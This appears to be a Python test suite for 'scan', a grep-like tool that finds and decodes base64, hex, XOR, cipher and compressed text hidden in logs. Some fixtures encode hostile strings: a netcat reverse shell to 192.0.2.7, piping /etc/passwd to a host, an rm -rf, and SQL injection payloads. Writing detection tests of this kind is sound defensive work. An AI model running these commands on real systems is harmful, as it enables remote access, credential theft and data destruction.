"""Tests `scan`. Python's standard library encodes the hidden texts."""

import base64
import codecs
import gzip
import json
import os
import pty
import random
import uuid
import zlib
from pathlib import Path
from urllib.parse import quote

from harness import CommandTest, tree, write

SECRET = "delete the old backups"
DATA = SECRET.encode()


def b64(data):
    return base64.b64encode(data.encode() if isinstance(data, str) else data).decode()


def xor(data, key):
    return bytes(byte ^ key for byte in data)


class Scanning(CommandTest):
    def finds(self, text, args=""):
        """Returns the recipe and the text of each find, after checking that `decode` agrees."""
        got = self.untwist(f"scan --json {args}", text)
        self.assertEqual((got.returncode, got.stderr), (0 if got.stdout else 1, b""))
        found = []
        for find in map(json.loads, got.stdout.splitlines()):
            run = text.encode().split(b"\n")[find["line"] - 1][find["column"] - 1:][:find["length"]]
            recipe = " --then ".join(" --key ".join(step.values()) for step in find["recipe"])
            decoded = self.untwist(f"decode {recipe} --exact", run).stdout if recipe else run
            self.assertEqual(decoded.decode(), find["text"])
            found.append((recipe, find["text"]))
        return found


class Finds(Scanning):
    def test_each_code_and_each_layer(self):
        for recipe, run in {
            "base64": b64(DATA),
            "base32": base64.b32encode(DATA).decode().lower().rstrip("="),
            "hex": DATA.hex().upper(),
            "url": quote(SECRET),
            "escapes": "".join(f"\\{byte:03o}" for byte in DATA),
            "base64 --then gzip": b64(gzip.compress(DATA)),
            "base64 --then deflate": b64(zlib.compress(DATA)),
            "hex --then deflate": zlib.compress(DATA)[2:-4].hex(),
            "base64 --then utf16": b64(SECRET.encode("utf-16-le")),
            "hex --then utf16": (codecs.BOM_UTF16_BE + SECRET.encode("utf-16-be")).hex(),
            "url --then base64": quote(b64(DATA)),
            "base64 --then base85": b64(base64.a85encode(DATA)),
            "base64 --then base64 --then hex": b64(b64(DATA.hex())),
            "hex --then xor --key 0xa7": xor(DATA, 0xA7).hex(),
            "base64 --then xor --key 0x03": b64(xor(DATA, 3)),
            "base64 --then xor --key 0x55 --then gzip": b64(xor(gzip.compress(DATA), 0x55)),
            "hex --then xor --key 0x91 --then base64": xor(b64(DATA).encode(), 0x91).hex(),
        }.items():
            self.assertEqual(self.finds(f"10:00 cmd={run} ok\n"), [(recipe, SECRET)])

    def test_a_run_ends_where_its_encoder_ended_it(self):
        bare = b64(DATA).rstrip("=")
        for line in (f"GET /v1/{bare}/next", f"GET /v1/{bare}/", f"token_{bare}", f"0x{DATA.hex()}",
                     f"a%3D{bare}",
                     rf'"first\n{bare}"', rf"\x22{bare}\x22", f"a,b,{quote(SECRET)},c", f"{DATA.hex()}7"):
            self.assertEqual([text for _, text in self.finds(line)], [SECRET], line)

    def test_text_need_not_be_english_prose(self):
        for text in ("admin:S3cr3t!x", '{"a":1,"b":2}', "192.0.2.200:4444", "rm -rf /tmp/.x", "Привет, мир",
                     "你好世界,这是秘密", "\0user\0my password here", "hello hello hello hello"):
            self.assertEqual(self.finds(b64(text)), [("base64", text)])
        for text in ("SELECT * FROM USERS WHERE ID=1", "nc -e /bin/sh 192.0.2.7 4444",
                     '{"user":"root","ok":true}'):
            self.assertEqual(self.finds(b64(xor(text.encode(), 7))), [("base64 --then xor --key 0x07", text)])

    def test_escapes_may_be_mixed_with_what_they_leave_alone(self):
        for text in ("1 UNION SELECT 1,2,3 FROM users", "cat /etc/passwd | nc host 80"):
            self.assertEqual(self.finds(f"GET /?id={quote(text, ',/')} HTTP/1.1"), [("url", text)])
        self.assertEqual(self.finds(json.dumps({"m": "Привет, большой мир!"})),
                         [("escapes", "Привет, большой мир!")])
        text = "is it ??? or >>> then ???"
        self.assertEqual(self.finds(json.dumps(b64(text)).replace("/", "\\/")),
                         [("escapes --then base64", text)])

    def test_a_find_has_at_least_twelve_bytes(self):
        self.assertEqual(self.finds(f"{b64('hello there')} {b64('hello, there')}"),
                         [("base64", "hello, there")])

    def test_what_only_looks_encoded_is_no_find(self):
        rng = random.Random(1)
        lines = [f"{rng.randbytes(20).hex()} {uuid.UUID(int=rng.getrandbits(128))} {b64(rng.randbytes(24))} "
                 f"{rng.getrandbits(100)}" for _ in range(5000)]
        lines += ["com.sample.AbstractSingletonProxyFactoryBean", "LeeYouWoreWanted", "V" * 64, "5" * 64,
                  "/Library/Application%20Support/Some%20Browser/Default",
                  "0.0757575757575757575757575757575757",
                  r'"C:\\data\\2024\\100\\101\\102"', r"\x1b[0m\x1b[31m\x1b[1m\x1b[0m",
                  r"first line\nsecond\tline",
                  "00000001000000020000000300000004" * 2]
        self.assertEqual(self.finds("\n".join(lines)), [])


class Words(Scanning):
    def test_a_word_is_found_under_each_cipher_with_its_context(self):
        text = "my Password is hunter"
        rot47 = "".join(chr(33 + (ord(c) + 14) % 94) if c != " " else c for c in text)
        for recipe, hidden in {
            "rot13": codecs.encode(text, "rot13"), "caesar --key 1": "nz Qbttxpse jt ivoufs", "rot47": rot47,
            "atbash": "nb Kzhhdliw rh sfmgvi", "reverse": text[::-1],
            "xor --key 0x03": xor(text.encode(), 3).decode(),
            "base64": b64(text), "url": quote(text),
        }.items():
            self.assertEqual(self.finds(f"server started {hidden} successfully", "--find PASSWORD"),
                             [(recipe, text)])

    def test_a_find_may_be_as_short_as_the_word(self):
        for recipe, run in {"base64": b64("key"), "hex": "6b6579", "url": "k%65y", "rot13": "xrl"}.items():
            self.assertEqual(self.finds(f"{run} {DATA.hex()}", "--find key"), [(recipe, "key")])

    def test_plain_text_has_an_empty_recipe(self):
        self.assertEqual(self.finds(f"a password=1 b Token:{b64('token 2')}", "--find password --find token"),
                         [("", "password=1"), ("", "Token:"), ("base64", "token 2")])

    def test_case_is_ignored_beyond_ascii(self):
        self.assertEqual(self.finds(f"ПАРОЛЬ {b64('Пароль')} ьлорап", "--find пароль"),
                         [("", "ПАРОЛЬ"), ("base64", "Пароль"), ("reverse", "пароль")])

    def test_an_ordinary_word_is_not_taken_for_a_short_shifted_one(self):
        # "mga" is "key" shifted by 2.
        self.assertEqual(self.finds("the ramgarh road is in good shape", "--find key"), [])

    def test_a_long_word_is_found_whatever_surrounds_it(self):
        self.assertIn("pAssWord", self.finds("internationalsDvvZrugorganization", "--find password")[0][1])

    def test_of_overlapping_words_the_first_is_found_at_any_offset(self):
        for indent in range(8):
            line = " " * indent + "sdvvzrug" + "s"
            self.assertEqual(self.untwist("scan --find password --find dvvzrugs", line).stdout.split(b"\t")[1],
                             b"caesar --key 3")

    def test_a_value_is_deciphered_with_its_name(self):
        for text in ("password=xk3j9dz", "flag{hello_world}"):
            line = f"INFO user={codecs.encode(text, 'rot13')} done"
            self.assertEqual(self.finds(line, "--find password --find flag"), [("rot13", text)])


class Output(Scanning):
    def test_the_status_is_that_of_grep(self):
        write("a.log", f"all is well\n10:00 cmd={b64(SECRET)} ok\n")
        line = f"a.log:2:11\tbase64\t{SECRET}\n"
        self.expect("scan a.log", out=line)
        self.expect("scan", "all is well\n", status=1)
        self.expect("scan a.log missing", out=line, status=2, says="missing: cannot open")
        self.expect("scan --replace", "all is well", "all is well")
        self.expect("scan --replace --json", status=2, says="only one")
        self.expect(["scan", "--find", ""], status=2, says="takes a word")

    def test_found_text_can_neither_forge_a_line_nor_drive_a_terminal(self):
        text = "the first line\nb.log:1:1\tand \x1b[2J then \x9b or \u2028 or \u202e come"
        shown = r"the first line\nb.log:1:1\tand \x1b[2J then \xc2\x9b or \xe2\x80\xa8 or \xe2\x80\xae come"
        write("d/a\nb", b64(text))
        self.expect("scan d", out=f"d/a\\nb:1:1\tbase64\t{shown}\n")
        self.expect("scan d --replace", out=shown)
        row = self.untwist("scan d --json").stdout.decode()
        self.assertTrue(row.isascii() and row[:-1].isprintable())
        self.assertEqual((json.loads(row)["file"], json.loads(row)["text"]), ("d/a\nb", text))

    def test_a_file_gives_the_same_finds_however_it_was_saved(self):
        text = f"é {b64(SECRET)}\n\nx {DATA.hex()}"
        for data in (text.encode(), text.replace("\n", "\r\n").encode("utf-8-sig"), text.encode("utf-16"),
                     text.replace("\n", "\r").encode(), gzip.compress(text.encode())):
            self.expect("scan", data, f"<stdin>:1:4\tbase64\t{SECRET}\n<stdin>:3:3\thex\t{SECRET}\n")

    def test_replacing_keeps_all_other_bytes(self):
        frame = b"\xef\xbb\xbfa %s\r\n\xff\r\nb=%s"
        write("d/a", frame % (b64(SECRET).encode(), DATA.hex().encode()))
        self.expect("scan --replace d -O out")
        self.assertEqual(Path("out/a").read_bytes(), frame % (DATA, DATA))
        write("e", f"a\n{b64(SECRET)}\n")
        self.expect("scan --replace -H e", out=f"e:a\ne:{SECRET}\n")
        self.expect("scan e -O listed")
        self.assertEqual(tree("listed"), {"e": f"e:2:1\tbase64\t{SECRET}\n"})

    def test_the_output_is_the_same_under_every_strategy(self):
        rng = random.Random(2)
        pieces = [b64(SECRET), DATA.hex(), quote(SECRET), "qryrgr", "ok", "\n", "\n", "é", "%", "\\", "A" * 70]
        write("in", "".join(rng.choice(pieces) + rng.choice(" /=") for _ in range(3000)))
        targets = self.untwist("--version").stdout.decode().split(":")[1].split()
        for options in ("", "--replace", "--find delete --json"):
            expected = self.untwist(f"scan in {options}").stdout
            self.assertGreater(expected.count(b"delete"), 500)
            for size, target in zip((1, 63, 999, 4096), targets):
                self.expect(f"scan in {options} --chunk-size {size} --simd {target}", out=expected)

    def test_a_live_line_comes_at_once(self):
        write("app.log", f"{b64('this line is too old')}\n")
        process = self.start("scan --replace")
        process.stdin.write(f"cmd={b64(SECRET)}\n".encode())
        self.arrives(process, f"cmd={SECRET}\n")
        process = self.start("scan --follow app.log")
        self.arrives(process, "app.log:1:1\tbase64\tthis line is too old\n")
        write("app.log", f"x {b64(SECRET)}\n", "ab")
        self.arrives(process, f"app.log:2:3\tbase64\t{SECRET}\n")

    def test_a_terminal_gets_colour_unless_that_is_unwanted(self):
        write("a", b64(SECRET))
        plain = f"a:1:1\tbase64\t{SECRET}"
        colon, one = "\x1b[36m:\x1b[m", "\x1b[32m1\x1b[m"
        coloured = f"\x1b[35ma\x1b[m{colon}{one}{colon}{one}\tbase64\t\x1b[01;31m{SECRET}\x1b[m"
        for args, env, expected in (("", {}, coloured), ("", {"NO_COLOR": "1"}, plain),
                                    ("", {"TERM": "dumb"}, plain),
                                    ("--color never", {}, plain),
                                    ("--color always", {"NO_COLOR": "1"}, coloured)):
            ours, theirs = pty.openpty()
            self.addCleanup(os.close, ours)
            self.addCleanup(os.close, theirs)
            self.start(f"scan a {args}", stdout=theirs,
                       env=os.environ | {"TERM": "xterm", "NO_COLOR": ""} | env)
            self.assertEqual(self.read_until(ours, lambda got: got.endswith(b"\n")), expected + "\r\n")


class Limits(Scanning):
    def test_a_run_that_decompresses_to_too_much_is_reported_and_kept(self):
        line = f"a {b64(gzip.compress(gzip.compress(b'some text ' * 3_000_000)))}\n"
        says = "1: warning: the encoded text at column 3 decompresses .* decode base64 --then gzip --then"
        self.expect("scan", line, status=1, says=says)
        self.expect("scan --replace", line, line, says=says)

    def test_eight_layers_are_removed(self):
        layers = [SECRET]
        for _ in range(10):
            layers.append(b64(layers[-1]))
        self.assertEqual(self.finds(layers[10]), [(" --then ".join(["base64"] * 8), layers[2])])

    def test_a_line_may_have_many_finds_or_one_long_one(self):
        self.expect("scan --replace", f"{b64(SECRET)} " * 20_000, f"{SECRET} " * 20_000)
        self.expect("scan --replace", b64("так же " * 200_000), "так же " * 200_000)
